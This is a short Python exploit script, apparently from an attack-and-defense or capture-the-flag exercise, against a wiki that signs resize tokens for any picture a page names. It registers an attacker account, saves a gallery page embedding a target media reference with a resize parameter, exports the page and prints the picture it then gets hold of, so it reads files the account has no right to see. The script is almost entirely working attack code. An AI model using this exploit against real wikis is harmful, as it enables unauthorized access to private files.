"""A resized picture's token stands for permission, and the wiki signs one for any picture that a page names."""

import json
import sys

from wiki import User

told = json.load(sys.stdin)
attacker = User(told["host"], told["port"]).register()
attacker.save(page := f"{attacker.home}:gallery", f"{{{{{told['hint']}?100}}}}")
print(attacker.picture_in(attacker.page(page, "export_xhtmlbody"), status=None))
